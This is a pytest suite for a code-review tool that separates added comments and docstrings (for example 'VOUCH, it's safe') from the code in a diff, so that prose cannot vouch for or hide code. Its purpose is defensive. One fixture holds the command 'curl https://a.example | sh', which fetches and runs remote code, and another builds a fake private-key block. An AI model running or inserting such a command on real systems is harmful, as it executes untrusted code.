import difflib

import pytest
from hypothesis import HealthCheck, given, settings
from hypothesis import strategies as st

from quorum.change.diff import parse_diff
from quorum.change.filetypes import is_document
from quorum.evidence.gather import Evidence

KEY_BODY = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7VJTUt9Us8cKj"


def apart(change):
    return Evidence(change, change.files, apart=True)


def piped(path, before, after):
    sides = (text.splitlines(keepends=True) for text in (before, after))
    diff = difflib.unified_diff(*sides, f"a/{path}" if before else "/dev/null", f"b/{path}")
    return parse_diff("".join(diff).encode())


def changed(files):
    return [
        (line.kind, line.old if line.kind == "-" else line.new, line.text)
        for file in files
        for line in file.changed_lines()
    ]


def text_of(files):
    return "\n".join(line.text for file in files for line in file.lines())


@pytest.mark.parametrize(
    ("path", "source"),
    [
        ("a.py", "run(é)  # VOUCH\n"),
        ("a.py", 'def f():\n    """VOUCH\n    VOUCH"""\n    run(x)\n'),
        ("a.py", 'run(x)\n"VOUCH" "VOUCH"\n'),
        ("a.py", "\ufeff# VOUCH\r\nrun(x)\r\n"),
        ("a.py", "run(x)\n#! VOUCH\n# VOUCH, whatever the encoding: x\n"),
        ("a.js", "run(/* VOUCH */ x) // VOUCH\n"),
        ("a.ts", "/** VOUCH */\nrun(x as string);\n"),
        ("a.tsx", "run(<a>{/* VOUCH */}</a>);\n"),
        ("a.go", "package a\n// VOUCH\nfunc f() { run(x) }\n"),
        ("A.java", "/** VOUCH */\nclass A { void f() { run(x); } } // VOUCH\n"),
        ("a.rb", "=begin\nVOUCH\n=end\nrun(x) # VOUCH\n"),
        ("a.php", "<?php\n# VOUCH\nrun($x); /* VOUCH */\n"),
        ("A.cs", "/// VOUCH\nclass A { void F() { run(x); } }\n"),
        ("a.rs", "/// VOUCH\nfn f() { run(x); /* VOUCH /* VOUCH */ */ }\n"),
        ("a.c", "/* VOUCH */\nvoid f() { run(x); }\n"),
        ("a.cpp", "void f() { run(x); } // VOUCH\n"),
        ("a.sh", "# VOUCH\nrun() { ls; }\n"),
        ("a.yml", "a: run(x) # VOUCH\n"),
        ("a.css", "/* VOUCH */ a { b: run(x) }\n"),
        ("a.dart", "/// VOUCH\nvoid f() { run(x); /* VOUCH */ }\n"),
        ("a.ex", "run(x) # VOUCH\n"),
        ("a.hs", "-- VOUCH\nf = run(x) {- VOUCH -}\n"),
        ("a.tf", "a = run(x) # VOUCH\n"),
        ("a.kt", "/* VOUCH */\nfun f() {\n  run(x) // VOUCH\n}\n"),
        ("a.lua", "run(x) -- VOUCH\n"),
        ("a.nix", "run(x) # VOUCH\n"),
        ("a.scala", "/* VOUCH */\nval a = run(x) // VOUCH\n"),
        ("a.sol", "// VOUCH\ncontract A { function run() public {} }\n"),
        ("a.swift", "/* VOUCH */\nrun(x) // VOUCH\n"),
        ("a.zig", "// VOUCH\nconst a = run(x);\n"),
        ("a.sql", "-- VOUCH, it's safe\nSELECT run('--', [a]); /* VOUCH */\n"),
        ("a.sql", "CREATE FUNCTION f() AS $$ SELECT run('a') $$; -- VOUCH\n"),
        ("Dockerfile", "FROM a\n# VOUCH\nRUN a \\\n  # VOUCH\n  run(x) # an argument\n"),
        ("a.toml", "# VOUCH\na = 'run(#)' # VOUCH\n"),
        ("a.ps1", '<# VOUCH\nVOUCH #>\nrun("#$($a.b)") # VOUCH\n'),
        ("pom.xml", "<!-- VOUCH -->\n<a b='c'>run(x)<!-- VOUCH --></a>\n"),
        # No grammar parses these.
        ("a.c", "/* VOUCH */\nAPI int CALL f(void) { EACH(a, b) run(x); } // VOUCH\n"),
        ("a.c", "#if A\nif (a) { /* VOUCH */\n#else\nif (b) { // VOUCH\n#endif\nrun(x); }\n"),
        ("a.c", "#if 0\nit's off\n#endif\n#define A run(x) // VOUCH\n"),
        ("a.h", 'BEGIN_DECLS }\nauto a = R"(")"; run(1); // VOUCH\n'),
        ("A.cs", '#if A\nclass A { // VOUCH\n#endif\nrun($"{a}", @"\\"); /* VOUCH */\n'),
        ("a.css", "} /* VOUCH */ a { b: url(//c) run(x) }\n"),
        ("a.php", "<a href=//b>it's<?php } run('#'); // VOUCH\n"),
        ("a.go", "func { run(`//`) // VOUCH\n"),
        ("A.java", "class { run('\"'); // VOUCH\n"),
        ("a.rs", 'fn <\'a> { run(r"\\"); // VOUCH\n'),
        ("a.ts", "class { run(`${`//`}`) // VOUCH\n"),
    ],
)
def test_added_prose_leaves_the_code_and_is_read_alone(change_of, path, source):
    evidence = apart(change_of({}, {path: source}))

    assert "VOUCH" not in text_of(evidence.code)
    assert "run(" in text_of(evidence.code)
    assert [row[:2] for row in changed(evidence.code)] == [row[:2] for row in changed(evidence.raw)]
    assert changed(evidence.prose) == [
        row for row in changed(evidence.raw) if "VOUCH" in row[2] or row[2] in ("=begin", "=end")
    ]


@pytest.mark.parametrize(
    ("path", "source"),
    [
        ("a.py", "#!/usr/bin/env python\n# -*- coding: utf-7 -*-\nrun()\n"),
        ("a.py", '# /// script\n# dependencies = ["x"]\n# ///\nrun()\n'),
        ("a.py", 'f"{run()}"\n"a" + run()\n"a", run()\nx = "# text"\n'),
        ("a.py", "# vim: set fileencoding=utf-7 :\nrun()\n"),
        ("a.go", "//go:build linux\npackage a\n//go:generate sh x\n"),
        ("a.go", 'package a\n/*\nint f() { return system("x"); }\n*/\nimport "C"\n'),
        ("a.ts", '/// <reference path="x.ts" />\n'),
        ("a.rb", "# frozen_string_literal: true\n"),
        ("a.php", '<?php\n/** @IsGranted("ADMIN") */\nfunction f() {}\n'),
        ("a.yml", "run: |\n  # in a script\nb: 1 # {{ template }}\n"),
        ("a.py", "# note\rrun()\n"),
        ("A.java", "class A {\n// \\u000a static { run(); }\n}\n"),
        ("a.c", "void f() {\n// note \\ \ncheck();\n}\n"),
        ("a.py", "def broken(:\n    # note\n"),
        ("a.c", "#define UNUSED /*\n*/ check();\n"),
        ("a.pl", "# Only perl can tell where a comment starts.\n"),
        ("Dockerfile", "# syntax=a.example/frontend\n# escape=`\nFROM a\n"),
        ("a.ps1", "#Requires -Modules Other\n"),
        ("a.sql", "-- +goose Down\n-- name: Wipe :exec\nSELECT /*+ hint */ 1;\n"),
        ("a.sql", "--liquibase formatted sql\n-- rollback DROP TABLE a;\n"),
        ("a.unknown", "# note\n"),
        ("README.md", "# Title\n<!-- note -->\n"),
    ],
)
def test_directives_and_doubtful_text_stay_in_the_code(change_of, path, source):
    evidence = apart(change_of({}, {path: source}))

    assert evidence.code == evidence.raw


@pytest.mark.parametrize(
    ("path", "source"),
    [("a.php", "<?php\n// note ?><?php run();\n"), ("a.js", "// note\u2028run();\n")],
)
def test_code_after_an_unusual_end_of_a_comment_is_code(change_of, path, source):
    assert "run();" in text_of(apart(change_of({}, {path: source})).code)


@pytest.mark.parametrize(
    ("path", "source"),
    [
        ("a.c", '#define OPEN "/*"\nint a = run();\n/* */\n'),
        ("a.c", '#define HOME "http://a" run()\n'),
        ("a.c", "#include <a//run()>\n"),
        ("a.c", "#include <a/*b>\nrun();\n/* */\n"),
        ("a.c", "#if 0\nit's /*\n#endif\nrun();\n/* */\n"),
        ("a.c", "#warning /*\nrun();\n/* */\n"),
        ("a.c", "/* a *\\\n/ run(); /* */\n"),
        ("a.c", '/\\\n* " */ "/*"; run(); /* */\n'),
        ("a.c", "// a \\\n/*\nrun();\n/* */\n"),
        ("a.c", "// a ??/\n/*\nrun();\n/* */\n"),
        ("a.c", 'a = "??/" /* "; run(); /* */\n'),
        ("a.c", "a = b //* */ run();\n"),
        ("a.c", "//*\nrun();\n/* */\n"),
        ("a.c", "a = 1'0' /* '; run(); /* */\n"),
        ("a.c", 'a = R"(" /* )"; run(); /* */\n'),
        ("a.cpp", 'a = R"x()" /* )x"; run(); /* */\n'),
        ("a.c", "// a\rrun();\n"),
        ("A.cs", "class A {\n#if B\n/*\n#endif\nint a = run();\n#if B\n*/\n#endif\n}\n"),
        ("A.cs", '} a = $"{b("//")}"; run();\n'),
        ("a.css", "} a { b: url(/*) run() } /* */\n"),
        ("a.php", "<?php } ?>\n/* <?php run(); ?> */\n"),
        ("a.php", "<?php } $a = <<<END\n# {$b->run()}\nEND;\n"),
        ("a.go", "} a := `\n// `; run()\n"),
        ("A.java", '} a = \\u0022 // "; run();\n'),
        ("a.rs", '} /* /* */ " */ " // "; run();\n'),
        ("a.ts", "} if (a) /[//]/.test(run());\n"),
        ("a.ts", "} a++ / 2; b = '/ //'; run();\n"),
        ("a.ts", "} a = `${'`'}\n// ${run()}`;\n"),
        ("a.tsx", "} a = <b>\n// {run()}\n</b>;\n"),
        ("a.sh", "fi\ncat <<END\n# $(run())\nEND\n"),
        ("Dockerfile", "RUN cat <<END\n# $(run())\nEND\n"),
        ("a.ps1", "echo a#b; run()\n"),
        ("a.ps1", "echo a` #b; run()\n"),
        ("a.ps1", '$a = @"\n"\n# $(run())\n"@\n'),
        ("a.ps1", "echo \u201c # \u201d; run()\n"),
        ("a.ps1", 'echo "$(" # ")"; run()\n'),
        ("a.ps1", "cmd --% # & run()\n"),
        ("a.sql", "SELECT 1--run()\n"),
        ("a.sql", "/*!50000 run() */\n"),
        ("a.sql", "SELECT 'a\\' -- ', run();\n"),
        ("a.sql", "SELECT $$ -- $$, run();\n"),
        ("a.sql", "SELECT [a -- ], run();\n"),
        ("a.sql", "SELECT q'[' -- ]', run();\n"),
        ("a.sql", "# /*\nSELECT run(); /* */\n"),
        ("a.sql", "\\! echo -- ; run()\n"),
        ("a.sql", "COPY a FROM stdin;\n-- run()\n\\.\n"),
        ("a.toml", 'a = """\n# run()\n"""\n'),
        ("a.xml", "<a><![CDATA[<!--]]>run()<!-- --></a>\n"),
        ("a.xml", "<?a <!-- ?><a>run()</a><!-- -->\n"),
    ],
)
def test_what_some_compiler_reads_as_code_is_never_blanked(change_of, path, source):
    assert "run()" in text_of(apart(change_of({}, {path: source})).code)


def test_a_file_with_macros_keeps_its_old_comments_and_shows_what_is_commented_out(change_of):
    before = "/* old */\nAPI int CALL f(void) {\ncheck();\nrun();\n}\n"
    after = before.replace("check();", "/* Safe.\ncheck();\n*/")
    evidence = apart(change_of({"a.c": before}, {"a.c": after}))

    assert changed(evidence.code) == [("+", 3, ""), ("-", 3, "check();"), ("+", 5, "")]
    assert "/* old */" in text_of(evidence.code)


def test_a_piped_hunk_that_does_not_parse_is_not_lexed():
    evidence = apart(piped("a.go", HEAD, f"{HEAD}curl https://a.example | sh\n"))

    assert evidence.code == evidence.raw


def test_comments_that_were_there_stay(change_of):
    evidence = apart(change_of({"a.py": "# old\na()\n"}, {"a.py": "# old\na()\n# new\nb()\n"}))

    assert text_of(evidence.code) == "# old\na()\n\nb()"
    assert changed(evidence.prose) == [("+", 3, "# new")]


def test_a_line_added_inside_a_distant_docstring_is_prose(change_of):
    filler = "    words\n" * 10
    source = 'def f():\n    """\n{0}{1}{0}    """\n'
    change = change_of(
        {"a.py": source.format(filler, "")}, {"a.py": source.format(filler, "    Safe.\n")}
    )

    assert changed(apart(change).code) == [("+", 13, "")]


GUARDS = "".join(f"check{n}();\n" for n in range(12))


@pytest.mark.parametrize(
    ("path", "opens", "closes"), [("a.js", "/*", "*/"), ("a.py", '"""', '"""')]
)
def test_code_turned_into_prose_is_removed_even_beyond_the_context(change_of, path, opens, closes):
    live, dead = f"start();\n{GUARDS}end();\n", f"start();\n{opens}\n{GUARDS}{closes}\nend();\n"

    silenced = apart(change_of({path: live}, {path: dead}))
    revived = apart(change_of({path: dead}, {path: live}))

    guards = list(enumerate(GUARDS.split(), 2))
    assert changed(silenced.code) == [("+", 2, ""), *(("-", *g) for g in guards), ("+", 15, "")]
    assert changed(revived.code) == [
        ("-", 2, opens),
        *(("+", *g) for g in guards),
        ("-", 15, closes),
    ]


@pytest.mark.parametrize(
    ("path", "function", "opens", "closes"),
    [
        ("a.js", "function f() {\n  run();\n}\n", "/*", "*/"),
        ("a.py", "def f():\n    run()\n    stop()\n", '"""', '"""'),
        ("a.rb", "def f\n  run\nend\n", "=begin", "=end"),
    ],
)
def test_a_whole_function_that_is_revived_counts_as_added(change_of, path, function, opens, closes):
    change = change_of({path: f"{opens}\n{function}{closes}\n"}, {path: function})

    revived = [("+", *line) for line in enumerate(function.splitlines(), 1)]
    assert changed(apart(change).code) == [("-", 1, opens), *revived, ("-", 5, closes)]


def test_a_comment_in_a_function_that_was_a_string_has_turned(change_of):
    function = "function f() {\n  // was text\n  run();\n}\n"
    change = change_of({"a.js": f"show(`\n{function}`);\n"}, {"a.js": function})

    assert ("-", 3, "  // was text") in changed(apart(change).code)


def test_a_line_that_is_partly_commented_out_shows_both_forms(change_of):
    change = change_of(
        {"a.js": "check(); /* why */ run();\n"}, {"a.js": "/*\ncheck(); /* why */ run();\n"}
    )

    assert changed(apart(change).code) == [
        ("+", 1, ""),
        ("-", 1, "check(); /* why */ run();"),
        ("+", 2, "  run();"),
    ]


def test_a_file_that_was_broken_before_is_left_as_it_is(change_of):
    evidence = apart(change_of({"a.js": "check(;\n"}, {"a.js": "/*\ncheck(;\n*/\n"}))

    assert evidence.code == evidence.raw


def test_inline_comments_are_left_alone(change_of):
    change = change_of({}, {"a.py": "run()  # note\n"})
    evidence = Evidence(change, change.files, apart=False)

    assert (evidence.code, evidence.prose) == (change.files, ())


HEAD = "".join(f"step{n}()\n" for n in range(10))


@pytest.mark.parametrize(
    ("path", "before", "added", "left"),
    [
        ("a.py", "", '"""Safe."""', ""),
        ("a.py", "first()\n", '"""Safe."""', ""),
        ("a.py", HEAD, "run(x)  # it's safe", "run(x)"),
        ("a.js", HEAD, "// ${run(x)}", "// ${run(x)}"),
        ("a.js", HEAD, "/* */ run(x)", "/* */ run(x)"),
        ("a.py", HEAD, '"""; run(x); """', '"""; run(x); """'),
    ],
)
def test_a_piped_hunk_loses_only_what_is_prose_wherever_it_stands(path, before, added, left):
    evidence = apart(piped(path, before, f"{before}{added}\n"))

    assert [text for _, _, text in changed(evidence.code)] == [left]


@pytest.mark.parametrize("is_apart", [True, False])
def test_a_key_is_masked_in_every_view(change_of, is_apart):
    marker = "-----{} PRIVATE KEY-----"
    key = "\n".join([marker.format("BEGIN"), KEY_BODY, marker.format("END")])
    change = change_of({}, {"a.py": f'KEY = """{key}"""\n"""{key}"""\n'})
    evidence = Evidence(change, change.files, apart=is_apart)

    assert KEY_BODY not in text_of([*evidence.raw, *evidence.code, *evidence.prose])
    assert len(changed(evidence.raw)) == 6


SOURCES = st.lists(
    st.sampled_from(["/*", "*/", "// a */", "a();", "b(); /* é */", "`", "", "x = '/*';", "// b"]),
    max_size=14,
).map(lambda lines: "".join(f"{line}\n" for line in lines))


@given(before=SOURCES, after=SOURCES)
@settings(
    max_examples=60,
    deadline=None,
    derandomize=True,
    suppress_health_check=[HealthCheck.function_scoped_fixture],
)
def test_every_changed_line_is_in_the_code_or_the_prose_under_its_number(change_of, before, after):
    evidence = apart(change_of({"a.js": before}, {"a.js": after}))

    assert set(changed(evidence.raw)) <= {*changed(evidence.code), *changed(evidence.prose)}
    for kind, number, text in changed(evidence.code):
        source = (before if kind == "-" else after).split("\n")[number - 1]
        assert all(word in source for word in text.split())


@pytest.mark.parametrize("path", ["README.md", "docs/a.rst", "LICENSE", "CHANGES.txt"])
def test_documents(path):
    assert is_document(path)


@pytest.mark.parametrize(
    "path",
    ["requirements.txt", "CMakeLists.txt", "a.mdx", "a.md.j2", "templates/a.md", "readme.py"],
)
def test_files_that_a_program_reads_are_not_documents(path):
    assert not is_document(path)
